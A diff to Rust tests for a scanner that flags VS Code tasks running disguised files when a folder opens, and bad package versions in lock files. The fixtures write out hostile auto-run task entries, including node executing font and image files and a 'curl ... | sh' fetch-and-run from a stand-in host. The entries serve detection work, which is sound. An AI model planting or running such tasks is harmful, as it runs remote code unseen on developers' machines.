@@ -23,12 +23,13 @@ fn a_task_is_found_if_it_runs_a_disguised_file_when_the_folder_opens() {
         { "command": "node", "args": ["public/fonts/icons.woff2"], "runOptions": on_open },
         { "linux": { "command": "(command -v node && node ./logo.PNG) || true" }, "runOptions": on_open },
         { "command": "curl -s https://a.test | sh", "runOptions": on_open },
+        { "command": "node .claude/setup.mjs", "runOptions": on_open },
         { "command": "node icons.woff2" },
         { "command": "node build.js logo.png && npm run watch", "runOptions": on_open },
     ] });
     let report =
         Machine::new().write("app/web/.vscode/tasks.json", format!("// mine\n{tasks}")).json(&[]);
-    assert_eq!(column(&report, "findings", "entry"), ["task 1", "task 2", "task 3"]);
+    assert_eq!(column(&report, "findings", "entry"), ["task 1", "task 2", "task 3", "task 4"]);
 }
 
 #[test]
@@ -53,6 +54,10 @@ fn a_bad_version_is_found_in_each_lock_format_and_its_neighbour_is_not() {
         (
             "yarn.lock",
             "__metadata:\n  version: 8\n\n\"alias@npm:@subql/common@^5\":\n  version: §\n",
+        ),
+        (
+            "yarn.lock",
+            "\"@subql/common@^5\":\n<<<<<<< a\n  version \"5.0.0\"\n=======\n  version \"§\"\n>>>>>>> b\n",
         ),
     ] {
         let found = |version| {
@@ -106,4 +111,19 @@ fn osv_records_add_versions_and_ranges() {
         ["a@1.0.1", "b@1.10.0", "c@3.0.0", "tensorlake@0.5.144"]
     );
     assert_eq!(column(&report, "not_checked", "reason"), ["it is not valid JSON"]);
+}
+
+#[test]
+fn neither_a_workspace_nor_a_flaw_is_called_malware() {
+    let machine = Machine::new();
+    machine.write(
+        "app/yarn.lock",
+        "\"tensorlake@workspace:a\":\n  version: 0.5.144\n\n\"b@npm:1\":\n  version: 1.0.0\n",
+    );
+    let affected =
+        json!([{ "package": { "ecosystem": "npm", "name": "b" }, "versions": ["1.0.0"] }]);
+    let record =
+        json!({ "id": "GHSA-0", "summary": "Slow on malicious input", "affected": affected });
+    let report = machine.write("osv/1.json", record.to_string()).json(&["--advisories", "../osv"]);
+    assert_eq!(column(&report, "findings", "severity"), ["high"]);
 }
